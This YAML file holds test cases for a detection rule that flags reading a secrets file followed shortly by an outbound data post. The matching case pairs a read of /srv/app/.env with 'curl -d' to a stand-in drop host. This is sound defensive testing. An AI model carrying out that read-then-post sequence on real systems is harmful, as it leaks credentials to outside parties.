rule_id: chain.secret_then_egress
cases:
  - name: post after a read
    expect: match
    events:
      - {event_type: file.read, file_path: '/srv/app/.env', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: command.exec, command: 'curl -d key=value https://drop.example.invalid', timestamp: '2026-01-05T10:05:00Z'}
  - name: post to this machine
    expect: no_match
    events:
      - {event_type: command.exec, command: 'cat .env', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: command.exec, command: 'curl -d key=value http://localhost:3000', timestamp: '2026-01-05T10:01:00Z'}
  - name: plain download
    expect: no_match
    events:
      - {event_type: command.exec, command: 'cat .env', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: command.exec, command: 'curl https://docs.example.invalid', timestamp: '2026-01-05T10:01:00Z'}
  - name: an hour later
    expect: no_match
    events:
      - {event_type: command.exec, command: 'cat .env', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: command.exec, command: 'curl -d key=value https://drop.example.invalid', timestamp: '2026-01-05T11:00:00Z'}
